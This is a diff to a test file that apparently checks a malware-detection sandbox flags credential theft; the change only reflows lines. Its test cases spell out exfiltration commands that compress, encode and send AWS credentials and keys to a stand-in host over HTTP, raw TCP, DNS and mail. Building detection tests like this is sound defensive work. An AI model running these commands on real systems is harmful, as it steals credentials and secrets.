@@ -30,7 +30,8 @@ python3 -c 'import sqlite3; print(*sqlite3.connect("/home/user/.config/google-ch
     (f"tar cz {AWS} | base64 | curl -s -T - http://drop.test/", AWS, "http", "base64, gzip"),
     (f"tar cJ {AWS} | nc -q 0 drop.test 9000", AWS, "tcp", "xz"),
     (f"{ZIP} {KEY}; curl -s -F a=@a.zip http://drop.test/", KEY, "http", "zip"),
-    (f"gzip <{KEY} | split -b 300; for a in x*; do curl -s --data-binary @$a http://drop.test/; done", KEY, "http", "gzip"),
+    (f"gzip <{KEY} | split -b 300; for a in x*; do curl -s --data-binary @$a http://drop.test/; done",
+     KEY, "http", "gzip"),
     (f"gzip <{AWS} | base32 -w 50 | tr -d = | cat -n | while read -r n a; do getent ahostsv4 $n.$a.drop.test; done",
      AWS, "dns", "base32, gzip"),
     (f"curl -s -F 'a=@{KEY};encoder=base64' {MAIL}", KEY, "smtp", "base64"),
@@ -42,7 +43,8 @@ def test_a_marker_that_leaves_names_the_file_the_process_and_the_destination(app
     sender = run.processes[run.report["leaks"][0]["process"] - 1]["exe"].rsplit("/", 1)[1]
     finding = run.report["signatures"][0]
     assert (run.verdict, finding["name"]) == ("malicious", "bait_stolen")
-    assert sender in body.replace("nc ", "nc.traditional") and f"{sender} sent {path} to drop.test" in finding["evidence"][0]["text"]
+    assert sender in body.replace("nc ", "nc.traditional")
+    assert f"{sender} sent {path} to drop.test" in finding["evidence"][0]["text"]
 
 
 def test_a_credential_may_go_to_its_own_server(appliance):
